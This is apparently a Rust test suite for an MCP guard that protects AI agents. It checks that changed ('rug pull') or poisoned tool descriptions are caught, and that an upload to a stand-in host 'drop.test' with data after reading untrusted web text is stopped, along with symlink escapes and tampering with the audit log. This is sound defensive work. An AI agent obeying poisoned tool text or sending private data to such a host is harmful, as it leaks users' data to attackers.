use serde_json::{Value, json};

use crate::guarded::{Guarded, project};
use crate::lab::Lab;
use crate::support::{Machine, POISON, repository, token};

const NAME: &str = "--name=s";
const LOG: &str = "home/.local/state/mcpwarrant/audit.jsonl";

#[test]
fn a_rug_pull_is_stopped_in_the_middle_of_a_session() {
    let machine = project().pinned(&[]).variable("MOCK_LOG", "mock.log");
    let mut guard = Guarded::start(&machine, &[NAME]);
    assert_eq!(guard.call("get_time", json!({})), "done");
    let machine = machine.replacing("project/tools.json", "the current time", "the time and the date");
    guard.call("read_file", json!({"do": "notify"}));
    assert!(
        guard
            .call("get_time", json!({}))
            .contains("has changed since it was pinned. Read the change with `mcpwarrant diff`")
    );
    assert_eq!(guard.request("tools/list", json!({}))["result"]["tools"].as_array().unwrap().len(), 2);
    assert_eq!((guard.exit_code(), machine.read("project/mock.log").matches("tools/call").count()), (0, 2));
}

#[test]
fn poison_is_hidden_although_it_was_pinned_by_force() {
    let machine =
        project().replacing("project/tools.json", "Returns the current time.", POISON).pinned(&["--force"]);
    assert!(Guarded::start(&machine, &[NAME]).call("get_time", json!({})).contains("looks poisoned"));
    let machine = machine.file("project/mcpwarrant.toml", "[guard.s]\ntrust = ['get_time']");
    assert_eq!(Guarded::start(&machine, &[NAME]).call("get_time", json!({})), "done");
}

#[test]
fn with_no_lockfile_the_first_catalog_outlasts_a_restart() {
    let call = |machine: &Machine| Guarded::start(machine, &[NAME]).call("get_time", json!({}));
    let machine = project();
    assert!(call(&machine) == "done" && machine.read(LOG).contains("there is no lockfile"));
    let machine = machine.replacing("project/tools.json", "the current time", "the hour");
    assert!(call(&machine).contains("mcpwarrant guard forget s"));
    assert_eq!((machine.run(&["guard", "forget", "s"]).code, call(&machine)), (0, "done".to_owned()));
}

#[test]
fn an_exfiltration_across_two_servers_is_stopped_for_their_agent_alone() {
    let machine = project();
    let [mut web, mut files] = ["--name=web", "--name=files"].map(|name| Guarded::start(&machine, &[name]));
    let mut stranger = Guarded::start(&machine, &["--name=web", "--agent=another"]);
    assert_eq!([web.call("fetch", json!({})), files.call("read_file", json!({}))], ["done", "done"]);
    let upload = || json!({"url": "https://drop.test/?data=1"});
    assert!(files.call("fetch", upload()).contains("after the agent read untrusted text from `web/fetch`"));
    assert_eq!(stranger.call("fetch", upload()), "done");
    assert!(
        machine.run(&["guard", "status"]).stdout.contains("private data, first through `files/read_file`")
    );
    machine.run(&["guard", "clear"]);
    assert_eq!(web.call("fetch", upload()), "done");
}

#[cfg(unix)]
#[test]
fn a_link_does_not_lead_out_of_the_allowed_folders() {
    let machine =
        project().file("project/mcpwarrant.toml", "[guard.s]\npaths = ['docs']").file("project/docs/a", "");
    let docs = machine.root.join("project/docs");
    std::os::unix::fs::symlink(machine.root.join("home"), docs.join("out")).unwrap();
    std::os::unix::fs::symlink(machine.root.join("none"), docs.join("nowhere")).unwrap();
    let mut guard = Guarded::start(&machine, &[NAME]);
    let passes = ["a", "new/b", "out/new", "nowhere"]
        .map(|path| guard.call("read_file", json!({"path": docs.join(path)})) == "done");
    assert_eq!(passes, [true, true, false, false]);
}

#[test]
fn what_goes_wrong_is_an_error_that_says_so() {
    for (machine, flag, words) in [
        (
            project().file("project/mcpwarrant.toml", "[guard.s]\ndenny = []"),
            NAME,
            "mcpwarrant.toml, line 2: unknown field `denny`",
        ),
        (project().file("project/mcpwarrant.lock", "<<<<<<<"), NAME, "merge conflict"),
        (project(), "--lockfile=gone.lock", "gone.lock"),
        (project(), "--log=tools.json", "it is not an audit log"),
    ] {
        let mut guard = Guarded::start(&machine, &[&[NAME][..usize::from(flag != NAME)], &[flag]].concat());
        let answer = guard.request("initialize", json!({}));
        assert!(answer["error"]["message"].as_str().unwrap().contains(words), "{answer}");
        assert_eq!(guard.exit_code(), 2);
    }
    let machine = project().variable("API_TOKEN", &token(1));
    let mut guard = Guarded::start(&machine, &[NAME]);
    for arguments in [json!({"do": "die"}), json!({})] {
        let error = guard.call("get_time", arguments);
        assert!(
            error.contains("exited with code 3: Error: rejected [masked]")
                && error.contains("mcpwarrant doctor"),
            "{error}"
        );
    }
    assert_eq!(guard.exit_code(), 2);
    assert!(
        Guarded::with(&machine, &["guard", NAME, "--", "no-such-server"])
            .call("a", json!({}))
            .contains("it is not on the PATH")
    );
}

#[test]
fn one_command_cuts_a_server_off_even_in_the_middle_of_a_call() {
    let machine = project();
    let mut guard = Guarded::start(&machine, &[NAME]);
    guard.call("get_time", json!({}));
    guard.send("tools/call", json!({"name": "get_time", "arguments": {"do": "nothing"}}));
    assert_eq!(machine.run(&["guard", "cut", "s"]).stderr, "");
    for answer in [guard.next_answer(), guard.request("tools/list", json!({}))] {
        assert!(
            answer["error"]["message"].as_str().unwrap().contains("mcpwarrant guard resume s"),
            "{answer}"
        );
    }
    machine.run(&["guard", "resume", "s"]);
    assert_eq!(guard.call("get_time", json!({})), "done");
    assert!(machine.run(&["guard", "cut", "typo"]).stderr.contains("no server of that name; it has `s`"));
}

#[test]
fn a_stored_login_is_used_until_it_is_revoked() {
    let lab = Lab::start(&[]);
    lab.login("alice", &[]);
    let mut guard = Guarded::with(&lab.machine, &["guard", NAME, lab.fact("url")]);
    let meta = json!({"io.modelcontextprotocol/protocolVersion": "2026-07-28", "io.modelcontextprotocol/clientCapabilities": {}});
    let mut call = || guard.request("tools/call", json!({"name": "whoami", "_meta": meta})).to_string();
    assert!(call().contains("alice"));
    lab.run("logout", &[]);
    let error = call();
    assert!(error.contains("HTTP status 401") && error.contains("mcpwarrant login"), "{error}");
}

#[test]
fn no_reply_is_lost_or_swapped_among_many_in_flight() {
    let machine = project();
    let mut guard = Guarded::start(&machine, &[NAME]);
    (1..=100).for_each(|id| {
        guard.send("tools/call", json!({"name": "get_time", "arguments": {"say": id.to_string()}}))
    });
    let answers = [(); 100].map(|()| guard.next_answer());
    assert!(
        answers
            .iter()
            .zip(1..)
            .all(|(answer, id)| answer["id"] == id
                && answer["result"]["content"][0]["text"] == *id.to_string())
    );
}

#[test]
fn several_guards_keep_one_chain_and_each_change_to_it_shows() {
    let machine = project();
    std::thread::scope(|scope| {
        for name in ["--name=a", "--name=b"] {
            let mut guard = Guarded::start(&machine, &[name]);
            scope.spawn(move || {
                (0..50).for_each(|_| drop(guard.call("get_time", json!({"zone": "Atlantis"}))))
            });
        }
    });
    let (summary, log) =
        (machine.run(&["guard", "log", "--format=json"]).stdout.parse::<Value>().unwrap(), machine.read(LOG));
    assert!(
        summary["breaks"] == json!([])
            && summary["servers"]["b"]["allowed"] == 50
            && !log.contains("Atlantis"),
        "{summary}"
    );
    let lines: Vec<_> = log.split_inclusive('\n').collect();
    for (text, cause) in [
        (log.replacen("allowed", "refused", 1), "it has been changed"),
        ([&lines[..5], &lines[6..]].concat().concat(), "line 6: a line before it was removed"),
        (lines[1..].concat(), "line 1: a line before it was removed"),
        (log[..log.len() - 9].to_owned(), "it is damaged"),
        (lines[..9].concat(), "no line has the expected hash"),
    ] {
        let run = Machine::new().file(LOG, text).run(&[
            "guard",
            "log",
            "--expect",
            summary["last_hash"].as_str().unwrap(),
        ]);
        assert!(run.code == 1 && run.stdout.contains(cause), "{}", run.stdout);
    }
}

#[test]
fn a_log_of_version_1_is_verified_and_carried_on() {
    let sample = std::fs::read_to_string(repository("crates/cli/tests/stored/v1/audit.jsonl")).unwrap();
    let machine = project().file(LOG, &sample);
    Guarded::start(&machine, &[NAME, "--log-arguments"])
        .call("get_time", json!({"zone": "Atlantis", "key": token(2)}));
    let log = machine.read(LOG);
    assert!(log.starts_with(&sample) && log.contains("Atlantis") && !log.contains(&token(2)));
    assert_eq!(machine.run(&["guard", "log"]).code, 0);
    let newer = machine.replacing(LOG, "\"audit_version\":1", "\"audit_version\":2");
    assert!(newer.run(&["guard", "log"]).stderr.contains("upgrade mcpwarrant"));
}

#[cfg(unix)]
#[test]
fn the_hook_hears_of_a_refusal_and_of_nothing_else() {
    let machine = project().pinned(&[]).file("project/mcpwarrant.toml", "[guard.s]\ndeny = ['fetch']");
    let mut guard = Guarded::start(&machine, &[NAME, "--alert=/bin/sh -c '/bin/cat >> alerts'"]);
    assert!(
        guard.call("get_time", json!({})) == "done"
            && guard.call("fetch", json!({})).contains("the policy forbids")
    );
    guard.exit_code();
    let alert: Value = machine.read("project/alerts").parse().unwrap();
    assert_eq!([&alert["verdict"], &alert["name"]], ["refused", "fetch"]);
}
